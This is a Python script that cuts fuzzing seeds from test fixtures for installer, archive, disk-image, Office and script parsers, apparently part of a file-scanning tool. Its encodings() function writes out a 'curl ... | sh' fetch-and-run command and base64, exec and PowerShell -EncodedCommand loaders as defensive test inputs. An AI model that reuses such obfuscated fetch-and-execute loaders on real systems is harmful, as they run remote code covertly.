"""Writes a target's seeds, which are cut from the fixtures: seeds.py TARGET FOLDER."""

import base64
import io
import lzma
import struct
import sys
import tarfile
import zipfile
import zlib
from fnmatch import fnmatch
from pathlib import Path

FIXTURES = Path(__file__).parent.parent / "tests" / "fixtures"
SECTOR = 2048
LANGUAGES = ["js", "ps1", "vbs", "bat", "sh", "py"]


def files(path):
    """A fixture, or the files that it packs, each with its name."""
    if path.name.endswith(".tar.xz"):
        with tarfile.open(path) as tar:
            return [(entry.name, tar.extractfile(entry).read()) for entry in tar if entry.isfile()]
    if path.name.endswith(".zip.xz"):
        return unzipped(lzma.decompress(path.read_bytes()))
    return [(path.name, path.read_bytes())]


def unzipped(data):
    with zipfile.ZipFile(io.BytesIO(data)) as archive:
        return [(name, archive.read(name)) for name in archive.namelist()]


def fixtures(paths, *names):
    found = [file for path in sorted(FIXTURES.glob(paths)) if path.is_file() for file in files(path)]
    return [data for name, data in found if any(fnmatch(name, pattern) for pattern in names or ["*"])]


def installers(*names):
    return fixtures("layers/installers/*.xz", *names)


def part(data):
    return struct.pack("<H", len(data)) + data


def nsis(name):
    return [data.rpartition(b"\xef\xbe\xad\xdeNullsoftInst")[2] for data in installers(name)]


def inno(data):
    """With its lists unpacked."""
    lists, chunks = struct.unpack_from("<II", data, data.rindex(b"rDlPtS\xcd\xe6\xd7\x7b\x0b\x2a") + 32)
    seed, at = part(data[lists : lists + 64]), lists + 64
    for _ in range(2):
        size, is_compressed = struct.unpack_from("<IB", data, at + 4)
        stored, at = data[at + 9 : at + 9 + size], at + 9 + size
        joined = b"".join(stored[piece + 4 : piece + 4100] for piece in range(0, size, 4100))
        if is_compressed:
            joined = lzma.LZMADecompressor(lzma.FORMAT_ALONE).decompress(joined[:5] + b"\xff" * 8 + joined[5:])
        seed += part(joined)
    return seed + data[chunks:lists][:4096]


def without_checksums(cabinet):
    cabinet = bytearray(cabinet)
    at, count = struct.unpack_from("<IH", cabinet, 36)
    for _ in range(count):
        cabinet[at : at + 4] = bytes(4)
        at += 8 + struct.unpack_from("<H", cabinet, at + 4)[0]
    return cabinet[: 8 << 10]


def lzx():
    """No fixture has LZX. These have an uncompressed block, and then one of either other kind with whole trees."""
    pretree = "0100" * 12 + "0101" * 8
    trees = [[8] * 16 + [9] * 240, [9] * 240, [7] * 7 + [8] * 242]
    body = "".join(pretree + "".join(f"{17 - length:04b}" for length in tree) for tree in trees) + "0110100" * 40
    first = part(struct.pack("<HHHIII", 2, 0x3000, 0x20, 1, 1, 1) + b"hi")
    for bits in (f"001{300:024b}{body}", f"010{300:024b}{'011' * 8}{body}"):
        words = [int(bits[at : at + 16], 2) for at in range(0, len(bits), 16)]
        yield b"\0" + first + part(struct.pack(f"<H{len(words)}H", 20, *words))


def udf(image):
    """With the descriptors of its partition and its logical volume, and no others."""
    sectors = [image[number * SECTOR :][:SECTOR] for number in range(32, 48)]
    return b"".join(sector for sector in sectors if sector[0] in (5, 6)) + image[256 * SECTOR :][: 14 * SECTOR]


def pyinstaller(data):
    cookie = data.rindex(b"MEI\x0c\x0b\x0a\x0b\x0e")
    return data[: cookie + 88][-struct.unpack_from(">I", data, cookie + 8)[0] :]


def office():
    zips = fixtures("layers/documents/*.xz", "*.???m", "*.xlsb")
    projects = [data for file in zips for name, data in unzipped(file) if name.endswith("vbaProject.bin")]
    return projects + fixtures("layers/documents/*.xz", "*.xls")


def scripts(language="*"):
    return fixtures(f"programs/scripts/{language}-*.txt")


def encodings():
    code = b"echo hello; curl http://example.com/ | sh"
    blobs = [base64.b64encode(data) for data in (code, zlib.compress(code), code.decode().encode("utf-16-le"))]
    loaders = [
        b"#!/bin/sh\necho '%s' | base64 -d | sh\n",
        b"import base64\nexec(base64.b64decode('%s'))\n",
        b"@echo off\npowershell -EncodedCommand %s\n",
    ]
    return [loader % blob for loader in loaders for blob in [*blobs, code.hex().encode()]] + scripts()


def machine_code():
    """The first section of each PE file, for both widths of x86, and the first of those for each other processor."""
    sections = []
    for data in fixtures("layers/carriers/*.xz", "*.exe") + fixtures("programs/native/**/*", "*.exe"):
        header = struct.unpack_from("<I", data, 0x3C)[0]
        size, at = struct.unpack_from("<II", data, header + 40 + struct.unpack_from("<H", data, header + 20)[0])
        sections.append(data[at:][: min(size, 4096)])
    return [bytes([choice]) + code for choice in range(8) for code in sections[: None if choice < 2 else 1]]


SEEDS = {
    "asar": lambda: fixtures("layers/bundles/*.asar"),
    "authenticode": lambda: installers("payload.exe"),
    "cabinet": lambda: map(without_checksums, installers("*.cab")),
    "carrier": lambda: [data for data in fixtures("layers/carriers/*.xz", "*.exe", "*.elf") if len(data) < 32 << 10],
    "dotnet": lambda: fixtures("layers/bundles/dotnet.zip.xz"),
    "encodings": encodings,
    "headers": list,
    "hidden_in_code": machine_code,
    "hidden_in_script": lambda: [bytes([at]) + data for at, name in enumerate(LANGUAGES) for data in scripts(name)],
    "hta": lambda: [b' language="VBScript"><!--\nMsgBox 1\n--></script><script language="JScript">f()</script>'],
    "iexpress": lambda: installers("iexpress.exe"),
    "inno": lambda: map(inno, installers("inno-*")),
    "iso9660": lambda: [image[16 * SECTOR : 36 * SECTOR] for image in installers("*.iso")],
    "lzx": lzx,
    "makeself": lambda: fixtures("layers/scripts/*.xz", "*.run"),
    "msi": lambda: installers("*.msi"),
    "nsis": lambda: [data[: 12 << 10] for data in nsis("nsis-*")],
    "nsis_bzip2": lambda: [data[9:] for data in nsis("*bzip2-solid.exe")] + [data[13:2048] for data in nsis("*2.exe")],
    "nsis_deflate": lambda: [data[8:2048] for data in nsis("*zlib-solid.exe")],
    "obfuscator": lambda: [data for data in fixtures("layers/scripts/*.xz", "obfuscated-*") if len(data) < 8 << 10],
    "office": office,
    "pyc": lambda: fixtures("programs/python/*.pyc"),
    "pyinstaller": lambda: map(pyinstaller, fixtures("layers/bundles/pyinstaller.zip.xz")),
    "rar": lambda: installers("*.rar"),
    "read": lambda: [it.read_bytes() for folder in ("inputs", "saved", "archives") for it in loose(folder)],
    "shortcut": lambda: fixtures("layers/documents/*.xz", "*.lnk"),
    "udf": lambda: map(udf, installers("udf.iso")),
}


def loose(folder):
    return sorted(path for path in (FIXTURES / folder).rglob("*") if path.is_file())


if __name__ == "__main__":
    target, folder = sys.argv[1], Path(sys.argv[2])
    folder.mkdir(parents=True, exist_ok=True)
    for index, seed in enumerate(SEEDS[target]()):
        (folder / f"seed-{index}").write_bytes(seed)
